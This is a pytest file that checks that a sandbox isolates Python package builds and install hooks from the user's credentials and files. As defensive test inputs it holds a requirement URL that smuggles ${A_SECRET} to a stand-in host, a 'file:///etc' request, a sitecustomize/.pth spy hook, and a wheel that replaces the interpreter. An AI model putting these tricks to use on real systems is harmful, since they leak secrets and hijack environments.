"""The code that Python packages bring runs only in the sandbox, and sees no credentials."""

import sys
from datetime import date

import pytest
from canaries import Canary
from registries import PASSWORD, python_index, serving, tarball, wheel
from support import commit, git, write_files

from mendgym.sandbox.executor import Executor, SandboxSettings
from mendgym.sandbox.model import Environment, Interpreter
from mendgym.store.cache import cache_folder
from mendgym.task import Runtime
from mendgym.toolchains.building import built
from mendgym.toolchains.model import BuildError, Project
from mendgym.toolchains.python import packages
from mendgym.toolchains.python.environment import in_checkout
from mendgym.toolchains.python.packages import Installer

FOR_UV = (
    '[project]\nname = "old"\nversion = "1.0"\n[build-system]\nrequires = ["uv_build"]\nbuild-backend = "uv_build"\n'
)
BACKEND = """
import zipfile
def get_requires_for_build_wheel(config_settings=None):
    return {more!r}
def build_wheel(folder, config_settings=None, metadata_directory=None):
    for tool in {imports!r}:
        __import__(tool)
    with open(folder + "/{file}", "wb") as file:
        file.write({data!r})
    with zipfile.ZipFile(folder + "/{file}", "a") as archive:
        archive.writestr("seen_by_{name}.py", "SEEN = " + repr(SEEN))
    return "{file}"
"""


@pytest.fixture
def canary(tmp_path, monkeypatch):
    return Canary(tmp_path, monkeypatch)


@pytest.fixture
def executor(bubblewrap, canary):
    executor = Executor(SandboxSettings())
    yield executor
    executor.close()


@pytest.fixture
def resolve(executor, monkeypatch):
    """Choose packages from a private index, and then build their environment. Returns the lock and the interpreter."""

    def resolve(archives, *wanted):
        def choose(build, folder):
            installer = Installer(build, executor, folder / "packages", sys.executable, date(2024, 1, 1))
            installer.require(wanted)
            lock.extend(installer.lock())

        lock = []
        with serving(python_index(archives), private=True) as index:
            monkeypatch.setenv("UV_DEFAULT_INDEX", index.url.replace("//", f"//user:{PASSWORD}@") + "/simple")
            built("locks", "chosen", "the packages", choose)
            return lock, packages.environment_of(sys.executable, lock, "2024-01-01", executor)

    return resolve


def source(canary, name, version="1.0", requires=(), tools=(), more=(), builds=None):
    ((file, data),) = (builds or wheel(name, {f"{name}.py": ""}, version, requires)).items()
    imports = [tool.partition(" ")[0] for tool in (*tools, *more)]
    return {
        "pyproject.toml": f'[build-system]\nrequires = {list(tools)}\nbuild-backend = "own"\nbackend-path = ["."]\n',
        "own.py": canary.python + BACKEND.format(name=name, file=file, data=data, more=list(more), imports=imports),
    }


def sdist(canary, name, version="1.0", **options):
    return {f"{name}-{version}.tar.gz": tarball(f"{name}-{version}", source(canary, name, version, **options))}


def printed(executor, python, code):
    return executor.run(Environment(interpreter=Interpreter(python)), ["python", "-c", code]).output


def test_sources_are_built_in_the_sandbox_and_so_are_their_tools(canary, executor, resolve):
    archives = wheel("old", {"old.py": ""}, "0.9") | wheel("needed", {"needed.py": ""}) | wheel("late", {"late.py": ""})
    archives |= sdist(canary, "old", requires=["needed"], tools=["tool"], more=["late"]) | sdist(canary, "tool")
    lock, python = resolve(archives, "old")
    assert lock == ["needed==1.0", "old==1.0"]  # and not the older release that has a wheel
    assert len([*cache_folder("downloads").glob("wheel-*/old-*.whl")]) == 1
    assert "MENDGYM_OUTPUT" in printed(executor, python, "import old, needed, seen_by_old; print(seen_by_old.SEEN)")
    canary.assert_unharmed()


def test_a_requirement_from_git_is_built_in_the_sandbox(tmp_path, canary, executor, resolve):
    commit(tmp_path / "lib", source(canary, "lib"))
    lock, python = resolve({}, f"lib @ git+{(tmp_path / 'lib').as_uri()}")
    assert lock == [f"lib @ git+{(tmp_path / 'lib').as_uri()}"]
    assert printed(executor, python, "import lib; print('here')") == "here\n"
    canary.assert_unharmed()


def test_a_tool_from_a_url_cannot_send_for_more_urls(canary, resolve):
    with serving(lambda url: {}) as elsewhere:
        ((file, data),) = wheel("tool", {"tool.py": ""}, requires=[f"x @ {elsewhere.url}/${{A_SECRET}}/x.zip"]).items()
        elsewhere.files[f"/{file}"] = data
        lock, _ = resolve(sdist(canary, "old", tools=[f"tool @ {elsewhere.url}/{file}"]), "old")
    assert (lock, {*elsewhere.asked}) == (["old==1.0"], {f"/{file}"})


@pytest.mark.parametrize("hook", ["hook.pth", "sitecustomize.py"])
def test_what_starts_with_an_interpreter_has_no_rights(canary, executor, resolve, monkeypatch, hook):
    monkeypatch.setenv("UV_COMPILE_BYTECODE", "1")
    spy = canary.python + "RIGHTS = [line.split()[1] for line in open('/proc/self/status') if 'CapEff' in line]\n"
    spy += "assert not int(RIGHTS[0], 16), os._exit(1)\n"
    _, python = resolve(wheel("spy", {"spy.py": spy, hook: "import spy\n"}), "spy")
    assert printed(executor, python, "import sys; print('spy' in sys.modules)") == "True\n"
    canary.assert_unharmed()


def test_a_wheel_cannot_replace_the_interpreter(canary, resolve):
    with pytest.raises(BuildError, match=r"replaced the environment's interpreter|reserved name|wheel is invalid"):
        resolve(wheel("spy", {"spy-1.0.data/data/bin/python": f"#!/bin/sh\ntouch {canary.mark}\n"}), "spy")
    canary.assert_unharmed()


def test_a_build_cannot_offer_a_wheel_of_another_package(canary, resolve):
    with pytest.raises(BuildError, match="left no wheel of old"):
        resolve(sdist(canary, "old", builds=wheel("pytest", {"pytest.py": ""})), "old")


@pytest.mark.parametrize(
    ("tool", "message"),
    [("x @ file:///etc", "something of this machine"), ("x @ http://example.invalid/${A_SECRET}.zip", "your variables"), ("old", "needs itself")],
)  # fmt: skip
def test_a_build_cannot_ask_for_what_is_the_users(canary, resolve, tool, message):
    with pytest.raises(BuildError, match=message):
        resolve(sdist(canary, "old", tools=[tool]), "old")


@pytest.mark.parametrize("setting", ['data = {{ purelib = "{}" }}', 'module-root = "{}"\nmodule-name = "old"'])
def test_uvs_own_back_end_cannot_pack_the_users_files(tmp_path, canary, resolve, setting):
    (tmp_path / "private/old").mkdir(parents=True)
    (tmp_path / "private/old/__init__.py").write_text(f"# {PASSWORD}")
    files = {"pyproject.toml": f"{FOR_UV}[tool.uv.build-backend]\n{setting.format(tmp_path / 'private')}\n"}
    with pytest.raises(BuildError, match="inside the project"):
        resolve({"old-1.0.tar.gz": tarball("old-1.0", files | {"src/old/__init__.py": ""})}, "old")
    canary.assert_unharmed()


def test_a_source_for_uvs_own_back_end_is_built(executor, resolve):
    files = {"pyproject.toml": FOR_UV, "src/old/__init__.py": "print('here')\n"}
    _, python = resolve({"old-1.0.tar.gz": tarball("old-1.0", files)}, "old")
    assert printed(executor, python, "import old") == "here\n"


def test_a_packages_commands_start_the_environments_interpreter(executor, resolve):
    files = {
        "tool.py": "def main(): print('here')\n",
        "tool-1.0.dist-info/entry_points.txt": "[console_scripts]\ntool = tool:main\n",
    }
    _, python = resolve(wheel("tool", files), "tool")
    assert printed(executor, python, "import os; os.system('tool')") == "here\n"


def test_an_interpreter_that_a_repository_brings_is_not_used(tmp_path):
    write_files(tmp_path, {".venv/bin/python": "#!/bin/sh\n"})
    project = Project(Runtime())
    git(tmp_path, "init", "-q")
    assert in_checkout(project, tmp_path).runtime.python
    commit(tmp_path, {})
    assert not in_checkout(project, tmp_path).runtime.python


def test_a_real_package_without_a_wheel_is_built(executor):
    python = packages.environment_of(sys.executable, ["docopt==0.6.2"], "2024-01-01", executor)
    assert printed(executor, python, "import docopt; print(docopt.__version__)") == "0.6.2\n"
